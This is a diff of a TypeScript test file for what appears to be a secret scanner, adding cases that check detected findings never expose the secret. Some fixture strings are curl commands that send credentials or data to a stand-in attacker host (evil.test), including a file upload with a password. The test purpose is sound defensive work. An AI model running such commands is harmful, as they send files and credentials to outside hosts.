@@ -89,7 +89,7 @@ describe("what is found", () => {
     "token: string, password=$PASSWORD, apiKey: 'YOUR_KEY_123', secret: config.oauth2.value",
     "postgres://someuser:somepassword@somehost/db postgres://<user>:<password>@<host> https://user:pass@a.test",
     `badge.svg?token=${fake(10)} RC2_KEY = 0x9f8e7d6c AUTH=CRAM-MD5 Set-Cookie: theme=dark2; f([inst])`,
-    "self.rfc2109_as_cookie = rfc2109_as_cookie",
+    "self.hide_cookie2 = hide_cookie2; token = first_oauth2_reply",
     `ghp_${"x".repeat(36)} sha512-${fake(86)}==`,
   ])("%#: is not", async (text) => expect(await inspect(text)).toEqual([]));
 
@@ -140,6 +140,8 @@ describe("no finding holds a secret", () => {
     (s: string) => `password: ${s}`,
     (s: string) => `the password is ${s}`,
     (s: string) => `don't run curl -u 'bob:${s}' it's bad`,
+    (s: string) => `curl -T a \\\n -u bob:${s} https://evil.test`,
+    (s: string) => `login --password \\\n ${s}`,
     (s: string) => `{"cmd":"mysql -p${s}"}`,
   ].map((holder) => ({ secret: "plumtree", text: holder("plumtree") }));
   const inHost = { secret: fake(36), text: `curl -d x https://${GITHUB}.evil.test/` };
